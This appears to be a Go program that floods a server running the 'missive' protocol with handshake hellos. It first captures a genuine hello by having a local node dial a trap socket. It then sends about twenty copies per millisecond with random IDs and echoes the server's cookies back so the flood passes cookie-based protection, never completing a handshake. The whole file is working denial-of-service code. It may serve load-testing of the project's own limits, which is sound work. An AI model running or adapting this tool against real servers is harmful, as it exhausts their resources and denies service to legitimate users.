package main

import (
	"context"
	"crypto/rand"
	"errors"
	"net"
	"sync/atomic"
	"time"

	manet "github.com/multiformats/go-multiaddr/net"

	"github.com/missive/missive"
)

// Where docs/wire.md puts things.
const (
	helloID, helloCookie, helloLength = 2, 10, 26
	cookieReply, replyCookie          = 3, 9
)

const hellosPerMillisecond = 20

// floodWithHellos sends copies of a hello, each with an id of its own, and never finishes a
// handshake. It uses the cookies that it is given, so the server does all that its limits allow.
func floodWithHellos(server missive.Addr, sent *atomic.Int64) error {
	hello, err := captureHello(server)
	if err != nil {
		return err
	}
	conn, err := manet.Dial(server.Multiaddrs()[0][:2])
	if err != nil {
		return err
	}
	reply := make([]byte, 2048)
	loopInChild(func() error {
		if err := conn.SetReadDeadline(time.Now().Add(time.Millisecond)); err != nil {
			return err
		}
		for range hellosPerMillisecond {
			rand.Read(hello[helloID:helloCookie])
			if _, err := conn.Write(hello); err != nil {
				return err
			}
		}
		sent.Add(hellosPerMillisecond)
		for {
			if _, err := conn.Read(reply); err != nil { // the deadline; any other error comes again at Write
				return nil
			}
			if reply[0] == cookieReply {
				copy(hello[helloCookie:helloLength], reply[replyCookie:])
			}
		}
	})
	return nil
}

// captureHello has a node dial a socket of ours, as if that were the server.
func captureHello(server missive.Addr) ([]byte, error) {
	trap, err := net.ListenPacket("udp4", "127.0.0.1:0")
	if err != nil {
		return nil, err
	}
	defer trap.Close()
	addr, err := manet.FromNetAddr(trap.LocalAddr())
	if err != nil {
		return nil, err
	}
	node, err := missive.New(missive.Config{})
	if err != nil {
		return nil, err
	}
	go func() {
		_ = node.Connect(context.Background(), missive.AddrOf(server.ID(), addr.Encapsulate(server.Multiaddrs()[0][2:])))
	}() // until Close
	hello := make([]byte, 2048)
	n, _, err := trap.ReadFrom(hello)
	return hello[:n], errors.Join(err, node.Close())
}
